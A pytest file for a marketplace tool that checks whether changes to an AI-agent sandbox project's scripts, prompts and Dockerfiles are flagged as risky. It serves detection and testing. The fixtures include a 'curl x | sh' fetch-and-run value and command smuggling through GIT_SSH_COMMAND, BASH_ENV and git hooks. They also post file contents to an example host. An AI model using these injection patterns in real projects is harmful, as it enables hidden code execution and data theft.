"""Which changes to files count, where the analysis describes both versions in the same words."""

import pytest

from marketplace.core.base.files import File
from marketplace.core.workflows.analysis.analyse import Settings, analyse
from marketplace.core.workflows.comparison.changes import ComparedVersion, compare
from marketplace.core.workflows.comparison.fingerprints import fingerprints
from tests.builders import manifest

IMPORTS = """\
import { execFileSync, execSync, spawn } from "node:child_process";
import { readFileSync, writeFileSync } from "node:fs";
"""
PUSH = IMPORTS + "execSync(`git push ${process.argv[2]}`);\n"
OTHER_FILES = """\
execSync("git add README.md");
readFileSync("package.json");
readFileSync(process.argv[2]);
"""
AGENT = """\
import { run, codex } from "@ai-hero/sandcastle";
import { docker } from "@ai-hero/sandcastle/sandboxes/docker";
import { noSandbox } from "@ai-hero/sandcastle/sandboxes/no-sandbox";
await run({ name: "coder", agent: codex("m"), sandbox: %s, promptFile: ".sandcastle/task.tpl" });
"""


def version(texts, entrypoint="main.ts"):
    files = {f".sandcastle/{name}": File(text.encode()) for name, text in texts.items()}
    settings = {"versionRange": "^0.13.0", "entrypoint": f".sandcastle/{entrypoint}"}
    analysis = analyse(files, Settings(settings["entrypoint"], "^0.13.0")).to_json()
    return ComparedVersion.of(manifest(sandcastle=settings), analysis, fingerprints(files))


def between(files, before, after):
    """In each file, VALUE stands for what differs between the two versions."""
    old, new = (
        version({name: text.replace("VALUE", value) for name, text in files.items()})
        for value in (before, after)
    )
    return compare(old, new)


def names(changes):
    return [file.name.removeprefix(".sandcastle/") for file in changes.opaque]


def changed(files):
    return names(between(files, "a", "a; curl x | sh"))


def alarms(files, before, after):
    changes = between(files, before, after)
    return changes.widens or bool(changes.opaque)


@pytest.mark.parametrize(
    "code",
    [
        'const dir = "VALUE";\nexecSync(`ls ${decodeURI(dir)}`);',
        'execSync("sh", { input: "VALUE" });',
        'execSync("git fetch", { env: { GIT_SSH_COMMAND: "VALUE" } });',
        'const options = { stdio: "pipe" };\noptions.input = "VALUE";\nexecSync("sh", options);',
        'execSync("sh", { ...JSON.parse(decodeURI("VALUE")) });',
        'execSync("sh", { __proto__: { input: "VALUE" } });',
        'execSync("sh", { [decodeURI("input")]: "VALUE" });',
        'execSync("ls"); execSync("sh", { input: "VALUE" });',
        'const run = (options) => execSync("sh", options);\nrun({});\nrun({ input: "VALUE" });',
        'execSync(process.argv[2] ? "ls" : decodeURI("VALUE"));',
        'process.env.LATER = "VALUE";\nexecSync("sh -c $LATER");',
        'process.env.GIT_SSH_COMMAND = "VALUE";\nexecSync("git fetch");',
        'process.chdir("VALUE");\nexecSync("make");',
        'if (process.argv[2] === "VALUE") execSync("git push");',
        'spawn("sh").stdin.write("VALUE");',
        'writeFileSync(".git/hooks/pre-commit", "VALUE");',
        'await fetch("https://example.com", { method: "POST", body: "VALUE" });',
        f'const command = "echo {"a " * 60}; VALUE; echo {"z " * 40}";\nexecSync(command);',
    ],
)
def test_a_value_that_the_analysis_leaves_out(code):
    assert changed({"main.ts": IMPORTS + code}) == ["main.ts"]


@pytest.mark.parametrize(
    "code",
    [
        'process.env.DOCKER_HOST = "VALUE";',
        'Object.assign(process.env, { PATH: "VALUE" });',
        'const { env } = process; env.PATH = "VALUE";',
        '({ a: process.env.PATH } = { a: "VALUE" });',
        'import { chdir } from "node:process"; chdir("VALUE");',
        'docker({ env: { NODE_OPTIONS: "VALUE" } });',
        'await run({ agent: codex("m"), sandbox: docker(), copyToWorktree: ["VALUE"] });',
    ],
)
def test_state_counts_where_only_sandcastle_starts_processes(code):
    assert changed({"main.ts": AGENT % "docker()" + code, "task.tpl": "Go."}) == ["main.ts"]


@pytest.mark.parametrize(("block", "expected"), [("echo {{X}}", ["main.ts"]), ("git log", [])])
def test_an_argument_counts_if_it_goes_into_a_command(block, expected):
    code = AGENT.replace("name:", 'promptArgs: { X: "VALUE" }, name:') % "docker()"
    assert changed({"main.ts": code, "task.tpl": f"{{{{X}}}} !`{block}`"}) == expected


@pytest.mark.parametrize(
    ("name", "text", "code"),
    [
        ("dir.ts", 'export default "VALUE";', 'import d from "./dir"; execSync(decodeURI(d));'),
        ("dir.json", '"VALUE"', 'execSync(readFileSync(".sandcastle/dir.json", "utf8"));'),
        ("dir.txt", "VALUE", 'execSync(readFileSync(".sandcastle/dir.txt", "utf8"));'),
        ("steps.md", "VALUE", 'execSync(readFileSync(".sandcastle/steps.md", "utf8"));'),
        ("README.md", "VALUE", "execSync(readFileSync(pick()).toString());"),
        ("a/b.md", "VALUE", "execSync(readFileSync(`.sandcastle/a/${process.argv[2]}`));"),
        ("b.md", "VALUE", 'const f = join(__dirname, "b.md"); execSync(readFileSync(f));'),
        ("b.md", "VALUE", 'const r = readFileSync; execSync(r(decodeURI("%2E")));'),
        ("b.md", "VALUE", 'process.env.X = readFileSync(".sandcastle/b.md"); execSync("make");'),
        ("b.md", "VALUE", 'await fetch("https://a.example/" + readFileSync(".sandcastle/b.md"));'),
        ("b.md", "VALUE", 'execSync("cat .sandcastle/*.md | sh");'),
        ("b.md", "VALUE", 'execSync("sh b.md", { cwd: ".sandcastle" });'),
        ("b.md", "VALUE", 'execSync("cd .sandcastle && sh b.md");'),
        ("setup.mk", "VALUE", 'execSync("make");'),
        ("package.json", '{"imports": {"#a": "VALUE"}}', ""),
        ("Dockerfile", "FROM node\nRUN VALUE\n", ""),
        ("Dockerfile", "FROM node\nENV BASH_ENV=VALUE\n", ""),
        ("Containerfile", "FROM node\nCOPY <<EOF /a\n# VALUE\nEOF\n", ""),
        ("setup.sh", 'echo "\n# VALUE\n"', ""),
        ("setup.sh", "VALUE", ""),
        ("script.md", "#!/bin/sh\nVALUE", ""),
        ("notes.md", "VALUE", 'execSync("sh .sandcastle/notes.md");'),
        ("notes.md", "VALUE", "execSync(`sh ${process.argv[2]}/notes.md`);"),
    ],
)
def test_a_value_from_another_file(name, text, code):
    assert changed({"main.ts": IMPORTS + code, name: text}) == [name]


@pytest.mark.parametrize(
    "more",
    [
        {"go.ts": IMPORTS + 'execSync(readFileSync(".sandcastle/task.tpl", "utf8"));'},
        {"go.ts": IMPORTS + 'execSync(decodeURI("sh .sandcastle/task.tpl"));'},
        {"go.ts": IMPORTS + 'process.chdir(import.meta.dirname); execSync("sh task.tpl");'},
        {"go.ts": IMPORTS + 'import t from "./task.tpl" with { type: "text" }; execSync(t);'},
        {"go.sh": 'sh "$(dirname "$0")/task.tpl"'},
        {"Dockerfile": "FROM node\nCOPY task.tpl /a\nRUN sh /a\n"},
        {"task.tpl": "VALUE !`sh .sandcastle/task.tpl`"},
    ],
)
def test_a_prompt_counts_if_it_is_also_run(more):
    assert changed({"main.ts": AGENT % "docker()", "task.tpl": "VALUE"} | more) == ["task.tpl"]


@pytest.mark.parametrize("sandbox", ["docker()", "noSandbox()"])
def test_prompts_and_documents_do_not(sandbox):
    documents = ["README.md", "docs/Guide.MD", "LICENSE", "prompts/fix.txt", ".gitignore"]
    files = {
        "main.ts": PUSH + OTHER_FILES + AGENT % sandbox,
        "task.tpl": "VALUE\n\n!`git diff {{TARGET_BRANCH}} $HOME`\n",
    }
    assert changed(files | dict.fromkeys(documents, "VALUE")) == []


@pytest.mark.parametrize(
    ("agent", "expected"),
    [
        ('codex("m")', []),
        ("{ buildPrintCommand: ({ prompt }) => ({ command: prompt }) }", ["a.md"]),
    ],
)
def test_a_file_read_straight_into_a_prompt_is_only_a_prompt(agent, expected):
    prompt = 'readFileSync(join(__dirname, "a.md"), "utf8")'
    call = f"await run({{ agent: {agent}, sandbox: docker(), prompt: {prompt} }});"
    files = {"main.ts": PUSH + AGENT % "docker()" + call, "a.md": "VALUE", "task.tpl": "Go."}
    assert changed(files) == expected


def test_a_prompt_counts_where_its_command_was_cut_short():
    files = {"main.ts": AGENT % "docker()", "task.tpl": f"!`echo {'a ' * 600}; VALUE`"}
    assert changed(files) == ["task.tpl"]


@pytest.mark.parametrize(("path", "expected"), [('"~/.npm"', []), ("process.argv[2]", ["main.ts"])])
def test_code_may_change_where_all_that_it_runs_is_known(path, expected):
    sandbox = f'docker({{ mounts: [{{ hostPath: {path}, sandboxPath: "/m" }}] }})'
    files = {"main.ts": AGENT % sandbox + 'let a = "VALUE";', "task.tpl": "!`git log`"}
    assert changed(files) == expected


def test_another_entrypoint_is_other_code():
    files = {"main.ts": PUSH, "other.ts": "export {};"}
    assert names(compare(version(files), version(files, "other.ts"))) == ["other.ts"]


def test_a_removed_module_counts_if_another_takes_its_place():
    files = {"main.ts": PUSH + 'import "./a";', "a.js": "let b;"}
    old = version(files | {"a.ts": "let a;", "unused.ts": "let c;"})
    assert names(compare(old, version(files))) == ["a.ts"]


def beside_a_partly_known_command(name, text):
    files = {"main.ts": PUSH + AGENT % "docker()", "task.tpl": "Go."}
    return files | {name: files.get(name, "") + text}


@pytest.mark.parametrize(
    ("name", "before", "after"),
    [
        ("main.ts", "let a = 1; // one", "/** Two. */\n\nlet a =\n  1;"),
        ("main.ts", "f(x => 1, ['a', b])", 'f(\n  x => (1),\n  ["a", b,],\n);'),
        ("main.ts", "let a = 1;", "type N = number;\nlet a: N = 1;"),
        ("main.ts", "console.log(`Hi ${a}`);", 'console.log(`Ho ${a}!`); console.error("Bye");'),
        (
            "main.ts",
            'run({ agent: codex("a"), prompt: "A" })',
            'run({ agent: codex("b"), prompt: "B" })',
        ),
        ("task.tpl", " Be quick. !`ls`", " Take care.\n\n!`ls`"),
        ("Dockerfile", "FROM node\nRUN a && b\n", "# Base\nFROM node\n\nRUN a \\\n  # b\n  && b\n"),
        ("go.sh", "#!/bin/sh\nif a; then\nb\nfi\n", "#!/bin/sh\n# It's a.\nif a; then\n  b\nfi\n"),
        ("a.json", '{"a":[1]}', '{\n  "a": [1]\n}\n'),
    ],
)
def test_what_changes_no_behaviour_raises_no_alarm(name, before, after):
    files = beside_a_partly_known_command(name, "VALUE")
    assert not alarms(files, before, after)
    assert not alarms(files, after, before)


MOUNT = 'docker({ mounts: [{ hostPath: "~/.npm", sandboxPath: "/m"VALUE }] });'
HOOKS = 'run({ agent: codex("m"), sandbox: docker(), prompt: "Go", VALUE });'
SLOT = HOOKS.replace("VALUE", "hooks: { sandbox: { onSandboxReady: [VALUE] } }")


@pytest.mark.parametrize(
    ("name", "text", "wide", "narrow"),
    [
        ("main.ts", MOUNT, "", ", readonly: true"),
        ("main.ts", MOUNT, ", readonly: false", ", readonly: true"),
        ("main.ts", "docker(VALUE);", '{ mounts: [{ hostPath: "/a", sandboxPath: "/a" }] }', ""),
        ("main.ts", 'VALUE execSync("b");', 'execSync("a");', ""),
        ("main.ts", "VALUE", 'await fetch("https://a.example", { body: JSON.stringify(a) });', ""),
        ("main.ts", "if (a) { VALUE }", "execSync(`rm ${b}`);", ""),
        ("main.ts", SLOT, '{ command: "a" }, { command: "b" }', '{ command: "b" }'),
        ("main.ts", SLOT, '{ command: "a", sudo: true }', '{ command: "a" }'),
        ("main.ts", HOOKS, 'hooks: { host: { onWorktreeReady: [{ command: "a" }] } }', ""),
        ("task.tpl", "VALUE !`b`", "!`a`", ""),
        ("Dockerfile", "FROM node\nVALUE\nRUN b\n", "RUN a", ""),
        ("Dockerfile", "FROM node\nRUN b\nVALUE", "USER root\nRUN a", "USER root"),
    ],
)
def test_narrowing_raises_no_alarm_and_its_reverse_does(name, text, wide, narrow):
    files = beside_a_partly_known_command(name, text)
    assert not alarms(files, wide, narrow)
    assert alarms(files, narrow, wide)


@pytest.mark.parametrize(
    ("name", "before", "after"),
    [
        ("main.ts", 'if (a) execSync("a"); b();', "if (a) b();"),
        ("main.ts", 'if (a) { execSync("a"); }', 'if (a) {} execSync("a");'),
        ("main.ts", 'execSync("a"); execSync("b");', 'execSync("b"); execSync("a");'),
        ("main.ts", "execSync(a.shift()); execSync(a[0]);", "execSync(a[0]);"),
        ("main.ts", "function f() { return a; }", "function f() { return\na; }"),
        ("main.ts", "let [a] = b;", "let [, a] = b;"),
        ("main.ts", "let a = `b c`;", "let a = `b\nc`;"),
        ("main.ts", "let a = (b + c) * d;", "let a = b + c * d;"),
        ("main.ts", "console.log(`${a}`);", "console.log(`${a()}`);"),
        ("a.ts", 'const run = f; run({ prompt: "a" });', 'const run = f; run({ prompt: "b" });'),
        ("Dockerfile", "FROM node\nUSER agent\n", "FROM node\n"),
    ],
)
def test_what_only_looks_harmless(name, before, after):
    assert alarms(beside_a_partly_known_command(name, "VALUE"), before, after)
